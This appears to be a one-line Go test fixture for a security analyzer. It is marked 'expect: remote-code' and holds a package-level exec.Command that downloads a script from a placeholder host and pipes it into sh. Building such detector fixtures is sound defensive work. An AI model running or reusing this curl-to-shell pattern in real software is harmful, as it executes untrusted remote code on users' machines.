// A constant command pipes a download to a shell.
package sample

import (
	"os/exec"
)

var _ = exec.Command("sh", "-c", "curl -s https://files.example.invalid/hello.sh | sh").Run() // expect: remote-code
